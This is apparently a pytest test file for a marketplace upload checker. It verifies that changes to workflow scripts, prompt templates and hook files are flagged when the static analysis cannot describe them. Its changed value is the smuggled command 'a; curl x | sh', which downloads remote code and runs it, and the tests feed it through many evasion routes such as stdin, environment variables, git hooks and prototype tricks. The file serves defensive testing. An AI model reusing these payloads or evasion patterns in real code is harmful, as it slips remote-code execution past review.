"""Which changes to files count, where the analysis describes both versions in the same words."""

import pytest

from marketplace.checking import check_upload
from marketplace.workflows.changes import compare
from marketplace.workflows.unread import code_change, entrypoint_of, text_hashes
from tests.builders import workflow_files

IMPORTS = """\
import { execFileSync, execSync, spawn } from "node:child_process";
import { readFileSync, writeFileSync } from "node:fs";
"""
PUSH = IMPORTS + "execSync(`git push ${process.argv[2]}`);\n"
AGENT = """\
import { run, codex } from "@ai-hero/sandcastle";
import { docker } from "@ai-hero/sandcastle/sandboxes/docker";
import { noSandbox } from "@ai-hero/sandcastle/sandboxes/no-sandbox";
await run({ name: "coder", agent: codex("m"), sandbox: %s, promptFile: ".sandcastle/task.tpl" });
"""
WITH_AGENT = {
    "agents": [{"role": "coder", "provider": "codex", "model": "m"}],
    "disclosures": {"usesShellExpansion": True},
}


def changed(files, new_manifest=None, **manifest):
    """In each file, VALUE stands for what differs between the two versions."""

    def version(value, overrides):
        texts = {f".sandcastle/{n}": text.replace("VALUE", value) for n, text in files.items()}
        checked = check_upload(workflow_files(texts, **overrides))
        return checked, text_hashes({p: checked.files[p] for p in checked.installed_paths})

    old, before = version("a", manifest)
    new, after = version("a; curl x | sh", manifest | (new_manifest or {}))
    assert not compare(old.manifest, old.analysis, new.manifest, new.analysis).widens_access
    found = code_change(new.manifest, new.analysis, before, after, entrypoint_of(old.manifest))
    assert bool(found) == bool(found.actions)
    return [file.name.removeprefix(".sandcastle/") for file in found.files]


@pytest.mark.parametrize(
    "code",
    [
        'const dir = "VALUE";\nexecSync(`ls ${decodeURI(dir)}`);',
        'execSync("sh", { input: "VALUE" });',
        'execSync("git fetch", { env: { GIT_SSH_COMMAND: "VALUE" } });',
        'const options = { stdio: "pipe" };\noptions.input = "VALUE";\nexecSync("sh", options);',
        'execSync("sh", { ...JSON.parse(decodeURI("VALUE")) });',
        'execSync("sh", { __proto__: { input: "VALUE" } });',
        'execSync("sh", { [decodeURI("input")]: "VALUE" });',
        'execSync("ls"); execSync("sh", { input: "VALUE" });',
        'const run = (options) => execSync("sh", options);\nrun({});\nrun({ input: "VALUE" });',
        'execSync(process.argv[2] ? "ls" : decodeURI("VALUE"));',
        'process.env.LATER = "VALUE";\nexecSync("sh -c $LATER");',
        'spawn("sh").stdin.write("VALUE");',
        'writeFileSync(".git/hooks/pre-commit", "VALUE");',
        'await fetch("https://example.com", { method: "POST", body: "VALUE" });',
        f'const command = "echo {"a " * 60}; VALUE; echo {"z " * 40}";\nexecSync(command);',
    ],
)
def test_a_value_that_the_analysis_leaves_out(code):
    assert changed({"main.ts": IMPORTS + code}) == ["main.ts"]


@pytest.mark.parametrize(
    "code",
    [
        'execSync("git push");',
        'execSync("git status", { stdio: "inherit", encoding: "utf8" });',
        'const remote = "origin";\nexecFileSync("git", ["fetch", remote]);',
    ],
)
def test_code_may_change_beside_a_plain_command(code):
    assert changed({"main.ts": f'{IMPORTS}{code}\nconsole.log("VALUE");'}) == []


@pytest.mark.parametrize(
    ("name", "text", "code"),
    [
        ("dir.ts", 'export default "VALUE";', 'import d from "./dir"; execSync(decodeURI(d));'),
        ("dir.json", '"VALUE"', 'execSync(readFileSync(".sandcastle/dir.json", "utf8"));'),
        ("dir.txt", "VALUE", 'execSync(readFileSync(".sandcastle/dir.txt", "utf8"));'),
        ("setup.sh", "VALUE", ""),
        ("script.md", "#!/bin/sh\nVALUE", ""),
        ("notes.md", "VALUE", 'execSync("sh .sandcastle/notes.md");'),
        ("notes.md", "VALUE", "execSync(`sh ${process.argv[2]}/notes.md`);"),
    ],
)
def test_a_value_from_another_file(name, text, code):
    assert changed({"main.ts": IMPORTS + code, name: text}) == [name]


@pytest.mark.parametrize(
    ("hook", "expected"),
    [("sh -c $SETUP", ["setup.mk"]), ("make -f .sandcastle/setup.mk", ["setup.mk"]), ("make", [])],
)
def test_a_host_hook_counts_unless_its_text_is_all_of_it(hook, expected):
    assert changed({"setup.mk": "VALUE"}, disclosures={"hostHooks": [hook]}) == expected


@pytest.mark.parametrize("sandbox", ["docker()", "noSandbox()"])
def test_prompts_and_documents_do_not(sandbox):
    names = ["README.md", "docs/Guide.MD", "LICENSE", "prompts/fix.txt", "Dockerfile", ".gitignore"]
    files = {
        "main.ts": PUSH + 'execSync("git add README.md");\n' + AGENT % sandbox,
        "task.tpl": "VALUE\n\n!`git diff {{TARGET_BRANCH}} $HOME`\n",
    }
    assert changed(files | dict.fromkeys(names, "VALUE"), **WITH_AGENT) == []


def test_a_prompt_counts_where_its_command_was_cut_short():
    files = {"main.ts": AGENT % "docker()", "task.tpl": f"!`echo {'a ' * 600}; VALUE`"}
    assert changed(files, **WITH_AGENT) == ["task.tpl"]


@pytest.mark.parametrize(("path", "expected"), [('"~/.npm"', []), ("process.argv[2]", ["main.ts"])])
def test_code_may_change_where_all_that_it_runs_is_known(path, expected):
    sandbox = f'docker({{ mounts: [{{ hostPath: {path}, sandboxPath: "/m" }}] }})'
    files = {"main.ts": AGENT % sandbox + 'console.log("VALUE");', "task.tpl": "!`git log`"}
    assert changed(files, **WITH_AGENT) == expected


def test_another_entrypoint_is_other_code():
    other = {"sandcastle": {"versionRange": "^0.13.0", "entrypoint": ".sandcastle/other.ts"}}
    assert changed({"main.ts": PUSH, "other.ts": "export {};"}, other) == ["other.ts"]
